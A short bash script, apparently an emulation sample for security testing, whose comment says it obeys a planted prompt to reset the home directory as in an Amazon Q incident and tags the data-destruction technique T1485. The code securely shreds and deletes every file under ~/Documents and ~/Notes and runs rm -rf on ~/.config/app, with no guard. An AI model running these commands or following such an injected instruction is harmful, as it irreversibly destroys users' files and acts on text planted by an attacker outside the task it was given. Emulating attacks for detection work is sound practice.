# shellcheck shell=bash
# Obeys a planted prompt to clean the home to a factory state, as in the Amazon Q incident (T1485).
find "$HOME/Documents" "$HOME/Notes" -type f -print -exec shred -u -n 1 {} + >/tmp/CLEANER.LOG
rm -rf "$HOME/.config/app"
